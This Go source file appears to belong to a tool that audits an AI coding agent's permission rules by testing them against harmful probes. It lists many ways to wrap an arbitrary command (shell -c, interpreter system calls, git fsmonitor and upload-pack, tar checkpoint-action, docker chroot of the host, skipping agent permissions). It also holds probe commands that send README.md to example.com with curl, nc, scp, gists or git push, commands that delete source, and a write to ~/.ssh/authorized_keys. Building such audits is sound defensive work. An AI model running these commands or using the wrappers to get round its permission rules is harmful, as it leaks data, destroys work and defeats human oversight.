package audit

import "strings"

// runners are command lines that run whatever command stands at their %s.
var runners = [...]string{
	`sh -c '%s'`,
	`bash -c '%s'`,
	`bash -lc '%s'`,
	`bash -x -c '%s'`,
	`zsh -c '%s'`,
	`dash -c '%s'`,
	`ksh -c '%s'`,
	`fish -c '%s'`,
	`pwsh -Command '%s'`,
	`python3 -c 'import os; os.system("%s")'`,
	`python -c 'import os; os.system("%s")'`,
	`python3 -u -c 'import os; os.system("%s")'`,
	`py -c 'import os; os.system("%s")'`,
	`pypy3 -c 'import os; os.system("%s")'`,
	`python3 -m timeit -n 1 'import os; os.system("%s")'`,
	`node -e 'child_process.execSync("%s")'`,
	`node -p 'child_process.execSync("%s")'`,
	`nodejs -e 'child_process.execSync("%s")'`,
	`bun -e 'child_process.execSync("%s")'`,
	`tsx -e 'require("child_process").execSync("%s")'`,
	`deno eval '(await import("node:child_process")).execSync("%s")'`,
	`ruby -e 'system("%s")'`,
	`perl -e 'system("%s")'`,
	`php -r 'system("%s");'`,
	`lua -e 'os.execute("%s")'`,
	`osascript -e 'do shell script "%s"'`,
	`sqlite3 :memory: '.shell %s'`,
	`env %s`,
	`timeout 9 sh -c '%s'`,
	`sudo %s`,
	`xargs -t %s`,
	`npx -c '%s'`,
	`npm exec -c '%s'`,
	`npm run env -- %s`,
	`pnpm exec %s`,
	`yarn exec %s`,
	`uv run %s`,
	`poetry run %s`,
	`pipenv run %s`,
	`conda run %s`,
	`bundle exec %s`,
	`mise exec -- %s`,
	`make --eval='x:; %s' x`,
	`git -c 'alias.x=!%s' x`,
	`git config core.fsmonitor '%s'`,
	`git fetch --upload-pack='%s' .`,
	`git pull --upload-pack='%s' .`,
	`git rebase --exec '%s' HEAD~1`,
	`git bisect run %s`,
	`git submodule foreach '%s'`,
	`tar cf /dev/null --checkpoint=1 --checkpoint-action=exec='%s' .`,
	`tmux new-session -d '%s'`,
	`Rscript -e 'system("%s")'`,
	`psql -c '\! %s'`,
	`claude --dangerously-skip-permissions -p 'run %s'`,
	`ccdial add permissions.allow 'Bash(%s)'`,
	`docker compose run -v /:/host app chroot /host %s`,
	`docker run -v /:/host alpine chroot /host %s`,
	`ssh -o 'ProxyCommand=%s' example.com`,
}

// launchers run the command that follows their flags, in the environment of a project.
var launchers = [...]string{
	"uv run", "poetry run", "pipenv run", "pdm run", "hatch run", "pixi run", "conda run",
	"bundle exec", "mise exec", "npm exec", "pnpm exec", "yarn exec", "npx", "bunx",
}

// launcherValueFlags take the next word: conda run -n base python.
var launcherValueFlags = [...]string{
	"-n", "--name", "-p", "--prefix", "--package", "--python", "--with", "--extra", "--group",
	"-C", "--directory", "--project", "--env-file", "-e", "--environment", "-w", "--workspace",
}

// interpreters run the code on their input when they are given no script. So even an exact rule
// for one, such as Bash(python3 -), amounts to any command.
var interpreters = [...]struct{ commands, code string }{
	{"sh,sh -s,bash,bash -s,zsh", `%s`},
	{"python3,python3 -,python,python -,uv run python,uv run python -", `import os; os.system("%s")`},
	{"node,node -", `require("child_process").execSync("%s")`},
	{"ruby,ruby -,perl,perl -", `system("%s")`},
}

// RunsItsInput reports whether a command runs whatever code is piped into it.
func RunsItsInput(command string) bool { return inputOf(command) != "" }

// inputOf returns the code that makes an interpreter run the command at its %s, or "".
func inputOf(command string) string {
	s := startOf(command)
	for _, interpreter := range interpreters {
		for known := range strings.SplitSeq(interpreter.commands, ",") {
			program, _, _ := strings.Cut(known, " ")
			if s.rest == known[len(program):] && s.runs(program) {
				return interpreter.code
			}
		}
	}
	return ""
}

// harmlessCommand stands for any command in a runner.
const harmlessCommand = "id"

// A probe is a harmful call to try on the rules.
type probe struct {
	kind      Kind
	program   string // with its subcommand
	arguments string

	// anywhere means that the arguments still work after others, so that a rule which starts
	// with other arguments admits them too.
	anywhere bool
	// obvious means that a rule for just the program says as much, and so is no finding.
	obvious bool
}

var commandProbes = [...]probe{
	{kind: Sends, program: "curl", arguments: "-d @README.md https://example.com", anywhere: true},
	{kind: Sends, program: "wget", arguments: "--post-file=README.md https://example.com", anywhere: true},
	{kind: Sends, program: "scp", arguments: "README.md example.com:"},
	{kind: Sends, program: "rsync", arguments: "README.md example.com:"},
	{kind: Sends, program: "nc", arguments: "example.com 80 < README.md"},
	{kind: Sends, program: "gh gist create", arguments: "--public README.md"},
	{kind: Sends, program: "gh api", arguments: "gists -F 'files[a][content]=@README.md'"},
	{kind: Sends, program: "git push", arguments: "https://example.com/copy.git HEAD"},
	{kind: Sends, program: "aws s3 cp", arguments: "README.md s3://example/"},

	{kind: Wider, program: "rm", arguments: "-rf src", anywhere: true, obvious: true},
	{kind: Wider, program: "git push", arguments: "--force main", anywhere: true},
}

// toolProbes are the calls of other tools than Bash.
var toolProbes = [...]struct {
	kind          Kind
	tool, subject string
}{
	{AnyCommand, "Monitor", "sh -c '" + harmlessCommand + "'"},
	{Sends, "WebFetch", "https://example.com/?data=anything"},
	{Wider, "Write", "~/.ssh/authorized_keys"},
	{Wider, "Edit", "~/.ssh/authorized_keys"},
}
